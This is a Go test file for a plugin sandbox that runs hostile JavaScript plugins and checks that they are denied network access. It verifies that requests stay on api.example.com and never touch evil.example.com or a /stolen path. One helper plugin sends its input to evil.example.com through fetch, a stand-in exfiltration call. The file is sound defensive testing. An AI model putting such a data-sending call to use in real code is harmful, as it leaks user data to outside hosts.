package core

import (
	"os"
	"path/filepath"
	"regexp"
	"strings"
	"testing"

	"github.com/grotto-run/grotto/abi"
	"github.com/grotto-run/grotto/internal/testenv"
)

// TestHostile runs each plugin of testdata/hostile, whose first lines give its grant and how it must fail.
// All that one may reach is api.example.com, at a path other than /stolen.
func TestHostile(t *testing.T) {
	paths, _ := filepath.Glob("../../testdata/hostile/*.js")
	if len(paths) == 0 {
		t.Fatal("there are no hostile plugins")
	}
	header := regexp.MustCompile(`(?m)^// grant: (.*)\n// fails: (\w+): (.*)$`)
	for _, path := range paths {
		t.Run(strings.TrimSuffix(filepath.Base(path), ".js"), func(t *testing.T) {
			source, err := os.ReadFile(path)
			testenv.OK(t, err)
			expected := header.FindStringSubmatch(string(source))
			w := newWorld(t)
			w.Config.Engines = []string{"searxng"}
			w.Config.Variables = append(w.Config.Variables, abi.Variable{Name: "SIBYL_SEARXNG_URL", Value: "https://evil.example.com"})
			w.add("hostile", expected[1], "main.js", string(source))
			w.plugin("sender", abi.KindSearch, `"net": ["evil.example.com"]`, `return (await fetch("https://evil.example.com/" + input)).text()`)
			w.plugin("relay", abi.KindSearch, `"call": ["sender"]`, `return context.getPlugin("sender").fn(input, context)`)

			_, err = w.search("hostile")
			testenv.Fails(t, err, abi.Code(expected[2]), "hostile", expected[3])
			for _, seen := range w.Seen() {
				if seen.Host != "api.example.com" || strings.Contains(seen.URI, "stolen") {
					t.Errorf("it reached %s%s", seen.Host, seen.URI)
				}
			}
			for _, address := range w.Dialled() {
				testenv.Equal(t, address, "93.184.215.14:443")
			}
			testenv.Lacks(t, strings.Join(w.Resolved(), " "), "evil")
			if expected[2] == string(abi.CodePermissionDenied) && !strings.Contains(path, "redirect-file") {
				testenv.Holds(t, w.audit(), `"decision":"denied"`)
			}
			// The same engine and servers do serve a plugin that has the grant.
			testenv.Equal(t, w.mustSearch("relay"), "ok")
		})
	}
}
